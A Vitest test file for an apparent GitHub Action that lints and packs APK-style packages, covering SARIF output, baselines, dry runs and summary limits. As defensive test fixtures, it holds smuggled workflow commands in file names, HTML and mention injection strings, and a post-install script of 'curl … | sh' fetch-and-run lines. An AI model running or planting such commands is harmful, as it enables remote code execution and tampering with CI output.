import { readdirSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, it } from 'vitest';
import { writePackage } from '../helpers/disk';
import { rendered } from '../helpers/markdown';
import { sarifFaults } from '../helpers/sarif';
import { APK, BROKEN, job, onPullRequest } from './support/runner';

describe('SARIF', () => {
  it('is valid, and written even when the step fails', async () => {
    const { run, read } = await job({ package: BROKEN });
    expect((await run({ path: 'package\nmissing', 'sarif-file': 'reports/apk.sarif' })).status).toBe(1);
    const sarif = JSON.parse(read('reports/apk.sarif').toString());
    expect(sarifFaults(sarif)).toEqual([]);
    expect(sarif.runs).toMatchObject([
      { results: [{ ruleId: 'config/syntax' }], invocations: [{ executionSuccessful: false }] },
    ]);
  });

  it("keeps a finding's fingerprint when its line moves", async () => {
    const { run, read, write } = await job({ package: BROKEN });
    const resultNow = async () => {
      await run({ 'sarif-file': 'apk.sarif' });
      return JSON.parse(read('apk.sarif').toString()).runs[0].results[0];
    };
    const before = await resultNow();
    write('package/CONTROL/config.json', `\n\n${read('package/CONTROL/config.json')}`);
    expect(await resultNow()).toMatchObject({
      partialFingerprints: before.partialFingerprints,
      locations: [{ physicalLocation: { region: { startLine: 4 } } }],
    });
  });

  it('stays out of a package at the root, in a second step too', async () => {
    const { run } = await job({ '.': {} });
    const inputs = { 'sarif-file': 'apk.sarif', 'upload-artifact': 'false' };
    const [first, second] = [await run(inputs), await run(inputs)];
    expect([second.errors, second.outputs.sha256]).toEqual([[], first.outputs.sha256]);
  });
});

describe('baseline', () => {
  // The unknown keys of one section are one finding.
  const withKeys = (general = {}) => ({ config: { general, register: { colour: 'x' } } });
  const STRICT = { baseline: 'known.json', 'fail-on': 'notice', 'upload-artifact': 'false' };

  async function adopted() {
    const setup = await job({ package: withKeys() });
    await setup.run({ pack: 'false', 'json-file': 'known.json' });
    return { ...setup, json: (path: string) => JSON.parse(setup.read(path).toString()) };
  }

  it('made with "json-file" lets a package pass and be released with what it had', async () => {
    const { run, api } = await adopted();
    expect((await run({ ...STRICT, baseline: '' })).status).toBe(1);
    const { status, annotations, outputs, summary } = await run({ ...STRICT, release: 'v1.2.0', 'check-run': 'true' });
    expect([status, annotations, api.checkRuns[0].output.annotations, api.releases.length]).toEqual([0, [], [], 1]);
    expect(outputs).toMatchObject({ warnings: '0', known: '1', 'apk-name': APK });
    expect(summary).toMatch(/baseline holds 1/);
  });

  it('fails on a new finding alone, while SARIF and the next baseline keep both', async () => {
    const { run, workspace, json } = await adopted();
    writePackage(join(workspace, 'package'), withKeys({ flavour: 'x' }));
    await run({ pack: 'false', 'sarif-file': 'plain.sarif' });
    const { status, annotations } = await run({ ...STRICT, 'sarif-file': 'apk.sarif', 'json-file': 'known.json' });
    expect([status, annotations.map(({ message }) => message)]).toEqual([1, [expect.stringContaining('flavour')]]);
    const [first, second] = json('plain.sarif').runs[0].results;
    expect(sarifFaults(json('apk.sarif'))).toEqual([]);
    expect(json('apk.sarif').runs[0].results).toEqual([
      { ...first, baselineState: 'new' },
      { ...second, baselineState: 'unchanged' },
    ]);
    expect((await run(STRICT)).outputs.known).toBe('2');
  });
});

describe('dry-run', () => {
  it('lists what would ship, and writes, uploads and releases nothing', async () => {
    const { run, api, service, workspace } = await job({ package: { files: { 'share/a.txt': 'a', '.DS_Store': '' } } });
    const { status, log, summary, outputs } = await run({ 'dry-run': 'true', 'out-dir': 'out', release: 'v1.2.0' });
    expect([status, api.requests, service.requests, outputs['apk-path']]).toEqual([0, [], [], '']);
    expect(readdirSync(workspace).sort()).toEqual(['.git', 'package']);
    for (const report of [log, summary]) expect(report).toMatch(/notes_1\.2\.0_any\.apk[^]*share\/a\.txt[^]*DS_Store/);
  });

  it('fails where packing would', async () => {
    const { errors } = await (await job({ a: {}, b: {} })).run({ 'dry-run': 'true' });
    expect(errors).toEqual([expect.stringContaining('would both be packed')]);
  });
});

describe("a package's text", () => {
  // Windows has no such file names.
  it.skipIf(process.platform === 'win32')('cannot issue a command through a name or a line', async () => {
    const folder = '::add-mask::a\r::stop-commands::b\n::notice::##[group]c,line=9';
    const config = '{\n::notice::d ##[group]e\r::notice::f\n}\n';
    const { run } = await job({ [folder]: { files: { 'CONTROL/config.json': config } } });
    const { commands, annotations } = await run();
    expect(new Set(commands.map(({ command }) => command))).toEqual(new Set(['error']));
    expect(annotations[0]).toMatchObject({ file: `${folder}/CONTROL/config.json`, line: '2' });
  });

  it('cannot break a table, add HTML or mention a user', async () => {
    const key = 'a | <img src=x> @octocat [b](https://example.org)';
    const { run, api } = await job({ '@octocat `[c](d)': { config: { general: { [key]: 'x' } } } });
    const { summary } = await run({ pack: 'false', comment: 'true', 'check-run': 'true' }, onPullRequest());
    for (const markdown of [summary, api.comments[0].body, api.checkRuns[0].output.summary]) {
      const { tags, links, tables, textOutsideCode } = rendered(markdown);
      expect([tags.has('img'), tables[0][0][0]]).toEqual([false, '@octocat `[c](d)']);
      expect(links.filter((url) => !url.startsWith('https://github.localhost/'))).toEqual([]);
      expect(textOutsideCode).not.toContain('@octocat');
    }
    expect(rendered(summary).tables[1][0][2].replaceAll('\u200b', '')).toContain(key);
  });
});

it("a summary past GitHub's limit is cut, with a count of the rest", async () => {
  const lines = Array.from({ length: 150 }, (_, index) => `curl https://example.org/${index} | sh\n`);
  const noisy = { files: { 'CONTROL/post-install.sh': `#!/bin/sh\n${lines.join('')}` } };
  const { run } = await job(Object.fromEntries(Array.from({ length: 20 }, (_, index) => [`app${index}`, noisy])));
  const { summary } = await run({ pack: 'false' });
  expect(Buffer.byteLength(summary)).toBeLessThanOrEqual(2 ** 20);
  const shown = summary.match(/`scripts\/piped-download`/g)!.length;
  expect(summary).toContain(`: ${(3000 - shown).toLocaleString('en-US')} more findings`);
});
